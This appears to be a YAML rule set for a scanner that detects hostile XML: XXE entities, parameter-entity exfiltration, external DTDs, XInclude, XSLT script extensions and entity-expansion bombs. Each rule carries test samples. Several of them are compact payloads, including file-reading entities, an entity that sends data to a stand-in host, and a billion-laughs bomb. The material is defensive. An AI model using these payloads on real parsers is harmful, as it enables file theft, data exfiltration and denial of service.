# Entities and transforms, in XML parts, SVG, XHTML, XSLT and the XML islands of HTML.

- id: xml.external-entity
  severity: high
  summary: XML declares an entity that reads a file or URL.
  description: >
    A parser that resolves the entity puts the target's content into the document. It is critical for
    a local file or a share. An unparsed entity only names a picture, which no parser reads.
  advice: Do not open the file with a program that resolves entities, such as Internet Explorer.
  benign: Internal entities with short values, such as the namespaces of Illustrator's SVG.
  refs: [CWE-611]
  triggers:
    - fact: xml_entity
      match: {external: true, parameter: false, used: true}
      message: The entity {name} reads {target}, and the document uses it.
    - fact: xml_entity
      match: {external: true, parameter: false, used: false}
      message: The entity {name} reads {target}, but the document does not use it.
  adjust:
    - {when: {unparsed: true, relative: true, local: false}, severity: low}
    - when: {any: [{local: true}, {unc: true}, {scheme: [file, php, expect, netdoc]}], not: {relative: true, local: false}}
      severity: critical
  tests:
    hit:
      - type: application/xml
        body: '<!DOCTYPE a [<!ENTITY b SYSTEM "https://a.invalid/b">]><a>&b;</a>'
        severity: high
      - type: image/svg+xml
        body: '<!DOCTYPE svg [<!ENTITY b PUBLIC "b" "file:///example.txt">]><svg>&b;</svg>'
        severity: critical
      - type: application/xml
        body: ' <?xml version="1.0"?><!DOCTYPE a [<!ENTITY b SYSTEM "\\a.invalid\b">]><a><b></a>'
        severity: critical
      - type: text/html
        body: '<p><xml><!DOCTYPE a [<!ENTITY b SYSTEM "c:\example.txt">]><a>&b;</a></xml>'
        severity: critical
    miss:
      - type: image/svg+xml
        body: '<!DOCTYPE svg [<!ENTITY ns_svg "http://www.w3.org/2000/svg">]><svg xmlns="&ns_svg;"/>'
      - {type: application/xml, body: '<a><!-- <!ENTITY b SYSTEM "file:///b"> --></a>'}
      - {type: application/xml, body: '<a><![CDATA[<!ENTITY b SYSTEM "file:///b">]]></a>'}
      - {type: text/html, body: '<pre>&lt;!ENTITY b SYSTEM "file:///b"&gt;</pre>'}

- id: xml.parameter-entity
  severity: high
  summary: XML has a parameter entity that loads or builds further declarations.
  description: >
    This is how a document makes a parser send what it has read to another host. It is critical when
    one entity's value goes into another's URL.
  advice: Do not open the file with a program that resolves entities, such as Internet Explorer.
  benign: W3C character sets under their standard identifiers; the switches of a modular DTD.
  refs: [CWE-611]
  triggers:
    - fact: xml_entity
      match: {fed: true}
      severity: critical
      message: The entity {name} sends another entity's value to {target}.
    - fact: xml_entity
      match:
        parameter: true
        external: true
        not:
          any:
            - target: {regex: '(?i)^https?://www\.w3\.org/[\w./-]+\.(?:ent|mod)$'}
            - {public_id: {prefix: '-//W3C//ENTITIES '}, target: {regex: '^[\w-]+\.ent$'}}
      message: The parameter entity {name} loads declarations from {target}.
    - fact: xml_entity
      match: {parameter: true, declares_entities: true}
      message: The parameter entity {name} declares further entities.
  tests:
    hit:
      - type: application/xml
        body: '<!DOCTYPE a [<!ENTITY % b SYSTEM "https://a.invalid/b.dtd"> %b;]><a/>'
        severity: high
      - type: application/xml
        body: '<!DOCTYPE a [<!ENTITY % b "<!ENTITY c ''d''>"> %b;]><a/>'
        severity: high
      - type: application/xml
        body: >
          <!DOCTYPE a [<!ENTITY % b "c">
          <!ENTITY % d "<!ENTITY &#x25; e SYSTEM 'https://a.invalid/?%b;'>"> %d;]><a/>
        severity: critical
      - type: application/xml
        body: '<!DOCTYPE a [<!ENTITY % b PUBLIC "-//W3C//ENTITIES Latin 1//EN" "https://a.invalid/b.ent">]><a/>'
    miss:
      - type: application/xml
        body: >
          <!DOCTYPE a [<!ENTITY % b PUBLIC "-//W3C//ENTITIES Latin 1 for XHTML//EN"
          "http://www.w3.org/TR/xhtml1/DTD/xhtml-lat1.ent"> %b;]><a/>
      - {type: image/svg+xml, body: '<!DOCTYPE svg [<!ENTITY % SVG.prefixed "IGNORE">]><svg/>'}

- id: xml.external-dtd
  severity: medium
  summary: XML loads its DTD from an unknown place.
  message: The DOCTYPE loads {target}.
  description: >
    A DTD can declare any entity. The address decides, not the public name: it must be a plain path on
    a host of the list `known-dtd-hosts`. Much ordinary XML names a DTD that lies beside it, which is
    low unless the archive supplies that file.
  advice: Check the address. Add a host that you trust to the list.
  benign: The DOCTYPEs of SVG, XHTML, MathML and property lists. Any DOCTYPE of a page read as HTML.
  refs: [CWE-611]
  fact: xml_doctype
  match:
    target: {empty: false}
    not:
      any:
        - target: 'about:legacy-compat'
        - {host: {list: known-dtd-hosts}, target: {regex: '(?i)^https?://[\w./-]+$'}}
        - target: {regex: '^file://localhost/System/Library/DTDs/\w+\.dtd$'}
        - {name: html, part.declared_type: text/html, not: {document.type: text/html}}
  adjust:
    - when: {relative: true, archived: false, target: {regex: '(?i)^(?:[\w-]+/)*[\w.-]+\.dtd$'}}
      severity: low
  tests:
    hit:
      - {type: application/xml, body: '<!DOCTYPE a SYSTEM "https://a.invalid/a.dtd"><a/>', severity: medium}
      - type: image/svg+xml
        body: '<!DOCTYPE svg PUBLIC "-//W3C//DTD SVG 1.1//EN" "http://www.w3.org.a.invalid/svg11.dtd"><svg/>'
    miss:
      - type: image/svg+xml
        body: >
          <!DOCTYPE svg PUBLIC "-//W3C//DTD SVG 1.1//EN"
          "http://www.w3.org/Graphics/SVG/1.1/DTD/svg11.dtd"><svg/>
      - type: application/xml
        body: >
          <!DOCTYPE plist PUBLIC "-//Apple//DTD PLIST 1.0//EN"
          "http://www.apple.com/DTDs/PropertyList-1.0.dtd"><plist/>
      - {type: application/xml, body: '<!DOCTYPE order SYSTEM "order.dtd"><order/>', at_most: low}
      - {type: application/xhtml+xml, body: '<!DOCTYPE html SYSTEM "about:legacy-compat"><html/>'}
      - {type: text/html, body: '<!DOCTYPE html PUBLIC "a" "http://www.w3c.example/loose.dtd"><p>'}
      - {type: text/html, body: '<?xml version="1.0"?><!DOCTYPE html PUBLIC "a" "DTD/a.dtd"><html/>'}

- id: xml.xinclude
  severity: medium
  summary: XML includes a document from outside the archive.
  message: An XInclude element reads {target}.
  description: XInclude reads a file or URL with no DTD. It is high for a local file or for text.
  advice: Do not pass the file to a program that processes XInclude.
  benign: The namespace declared and unused; a relative include that resolves inside the archive.
  fact: xml_load
  match: {kind: xinclude, not: {relative: true, archived: true}}
  adjust:
    - {when: {any: [{local: true}, {unc: true}, {type: text}]}, severity: high}
  tests:
    hit:
      - type: application/xml
        body: '<a xmlns:q="http://www.w3.org/2001/XInclude"><q:include href="https://a.invalid/b"/></a>'
        severity: medium
      - type: application/xml
        body: '<a><include xmlns="http://www.w3.org/2001/XInclude" href="file:///example.txt"/></a>'
        severity: high
      - type: application/xml
        body: '<a xmlns:xi="http://www.w3.org/2001/XInclude"><xi:include href="b" parse="text"/></a>'
        severity: high
    miss:
      - {type: application/xml, body: '<a xmlns:xi="http://www.w3.org/2001/XInclude"><include href="b"/></a>'}
      - raw: |
          Content-Type: multipart/related; boundary=b

          --b
          Content-Type: application/xml
          Content-Location: https://example.com/a.xml

          <a xmlns:xi="http://www.w3.org/2001/XInclude"><xi:include href="b.xml"/></a>
          --b
          Content-Type: application/xml
          Content-Location: https://example.com/b.xml

          <b/>
          --b--

- id: xml.xslt-script
  severity: high
  summary: A transform runs script or calls into its host.
  message: The transform uses {name} of {vocabulary}.
  description: These extensions run code with the rights of the program that applies the transform.
  advice: Do not apply the transform or open the file in Internet Explorer.
  benign: Plain XSLT; the MSXML namespace used only for `node-set`.
  refs: [T1220]
  fact: xslt_extension
  match:
    any:
      - {function: false, vocabulary: {list: xslt-script-namespaces}}
      - function: true
        vocabulary:
          regex: '(?i)^(?:java:|xalan:|clitype:|cli:|(?:java|javax|com|org)\.\w)|^https?://(?:php\.net/xsl|[^/]+/(?:[\w/]+/)?java(?:-type|/|$)|xml\.apache\.org/(?:xalan|xslt)/\w+\.)'
  tests:
    hit:
      - type: application/xml
        body: >
          <xsl:stylesheet xmlns:xsl="http://www.w3.org/1999/XSL/Transform"
          xmlns:m="urn:schemas-microsoft-com:xslt"><m:script language="C#">int a;</m:script></xsl:stylesheet>
        severity: high
      - type: application/xslt+xml
        body: >
          <xsl:stylesheet xmlns:xsl="http://www.w3.org/1999/XSL/Transform" xmlns:p="http://php.net/xsl">
          <xsl:value-of select="p:function ('date')"/></xsl:stylesheet>
      - type: application/xml
        body: >
          <a xmlns:xsl="http://www.w3.org/1999/XSL/Transform"
          xmlns:j="http://xml.apache.org/xalan/java/java.util.Date" b="{j:new()}"/>
    miss:
      - type: application/xml
        body: >
          <xsl:stylesheet xmlns:xsl="http://www.w3.org/1999/XSL/Transform" xmlns:p="http://php.net/xsl"
          xmlns:m="urn:schemas-microsoft-com:xslt"><xsl:for-each select="m:node-set($a)">
          <xsl:value-of select="'p:function(1)'"/></xsl:for-each></xsl:stylesheet>

- id: xml.xslt-external
  severity: medium
  summary: XML loads a transform, or a transform loads a document, from outside the archive.
  message: The {kind} {target} lies outside the archive.
  description: What is loaded decides what the reader sees, and was not scanned.
  advice: Check the address before anyone opens the file.
  benign: A CSS style sheet; a feed's transform on the feed's own site.
  refs: [T1220]
  fact: xml_load
  match:
    kind: [stylesheet, import, include, document]
    archived: false
    same_site: false
    relative: false
    any: [{remote: true}, {local: true}]
    not: {any: [{type: text/css}, {type: {empty: true}, target: {suffix: .css}}]}
  tests:
    hit:
      - type: application/xml
        body: '<?xml-stylesheet type="text/xsl" href="https://a.invalid/a.xsl"?><a/>'
        severity: medium
      - type: application/xml
        body: >
          <x:stylesheet xmlns:x="http://www.w3.org/1999/XSL/Transform">
          <x:import href="https://a.invalid/a.xsl"/></x:stylesheet>
      - type: application/xml
        body: >
          <x:stylesheet xmlns:x="http://www.w3.org/1999/XSL/Transform">
          <x:copy-of select="document(concat('file:///example', '.xml'))"/></x:stylesheet>
    miss:
      - {type: application/xml, body: '<?xml-stylesheet type="text/css" href="https://a.invalid/a"?><a/>'}
      - {type: application/xml, body: '<?xml-stylesheet type="text/xsl" href="/feed.xsl"?><rss/>'}
      - type: application/xml
        location: https://www.example.com/feed
        body: '<?xml-stylesheet type="text/xsl" href="https://static.example.com/a.xsl"?><rss/>'
      - type: application/xml
        body: >
          <x:stylesheet xmlns:x="http://www.w3.org/1999/XSL/Transform">
          <x:copy-of select="document('')/*[@a = 'https://example.com/']"/></x:stylesheet>

- id: xml.entity-expansion
  severity: high
  summary: XML entities expand without bound.
  description: >
    The size is worked out from the declarations. The rule fires on a cycle, or above 1 MiB and 100
    times the document's size.
  advice: Do not pass the file to a parser that expands entities.
  benign: A few dozen short entities.
  refs: [CWE-776]
  triggers:
    - {fact: xml_expansion, match: {cycle: true}, message: An entity refers to itself.}
    - fact: xml_expansion
      match: {cycle: false, size: {gt: 1048576}, ratio: {gt: 100}}
      message: Entities expand to {size} bytes, {ratio} times the document.
  tests:
    hit:
      - {type: application/xml, body: '<!DOCTYPE a [<!ENTITY b "&c;"><!ENTITY c "&b;">]><a>&b;</a>'}
      - type: application/xml
        body: >
          <!DOCTYPE a [<!ENTITY b "0123456789012345678901234567890123456789">
          <!ENTITY c "&b;&b;&b;&b;&b;&b;&b;&b;&b;&b;&b;&b;&b;&b;&b;&b;">
          <!ENTITY d "&c;&c;&c;&c;&c;&c;&c;&c;&c;&c;&c;&c;&c;&c;&c;&c;">
          <!ENTITY e "&d;&d;&d;&d;&d;&d;&d;&d;&d;&d;&d;&d;&d;&d;&d;&d;">]>
          <a>&e;&e;&e;&e;&e;&e;&e;&e;</a>
        severity: high
    miss:
      - {type: application/xml, body: '<!DOCTYPE a [<!ENTITY b "b"><!ENTITY c "&b;&b;">]><a>&c;&c;</a>'}

- id: xml.malformed
  severity: low
  summary: XML is not well-formed.
  message: 'The XML is not well-formed: {message}.'
  description: Strict parsers stop at the fault. The scan went on, as lenient readers do.
  advice: Nothing, unless the file should have come from a program that writes XML.
  benign: Hand-written feeds; cut-off files.
  fact: xml_error
  match: {document.view: {empty: true}, not: {part.declared_type: text/html}}
  tests:
    hit:
      - {type: application/xml, body: '<a><b></a>', severity: low}
      - {type: application/xml, base64: TG+nlJNApYWZ, note: EBCDIC is not converted by libxml2}
      - {type: application/xml, body: '<rss><title>a & b</title></rss>', severity: low}
      - {type: image/svg+xml, body: '<svg><path d="M0', severity: low}
    miss:
      - {type: application/xml, body: "\uFEFF<?xml version='1.0'?><a/>"}
      - {type: application/xml, charset: utf-16, body: '<?xml version="1.0" encoding="UTF-16"?><a/>'}
      - {type: application/xml, body: '<?xml version="1.0" encoding="Shift_JIS"?><a b="&amp;"/>'}
      - {type: application/xml, body: '<!DOCTYPE a [<!ENTITY % p ""> %p; <!ENTITY b "c">]><a d="&b;">&b;</a>'}

- id: xml.data-island
  severity: high
  summary: An XML island in a page declares entities or loads from outside.
  description: >
    Internet Explorer parses the island with entities on, so a saved page can read local files and
    send them away.
  advice: Do not open the file in Internet Explorer.
  benign: Office's islands of document properties, which have no DOCTYPE.
  refs: [CWE-611]
  triggers:
    - fact: xml_island
      match: {entities: {gt: 0}}
      message: An XML island declares entities.
    - fact: xml_island
      match: {archived: false, relative: false, any: [{remote: true}, {local: true}]}
      message: An XML island is loaded from {target}.
  tests:
    hit:
      - type: text/html
        body: '<p><xml id=a><!DOCTYPE b [<!ENTITY % c SYSTEM "https://a.invalid/c">%c;]><b/></xml>'
        severity: high
      - {type: text/html, body: '<p><XML SRC="https://a.invalid/a.xml"></XML>'}
      - {type: text/html, body: '<script type="text/xml"><!DOCTYPE a [<!ENTITY b "c">]><a/></script>'}
      - {type: text/html, body: '<p><!--[if IE]><xml><!DOCTYPE a [<!ENTITY b "c">]><a/></xml><![endif]-->'}
    miss:
      - type: text/html
        body: >
          <p><!--[if gte mso 9]><xml><o:DocumentProperties><o:Author>A</o:Author>
          </o:DocumentProperties></xml><![endif]-->
      - {type: text/html, body: '<p><xml id=a src="rows.xml"></xml>'}
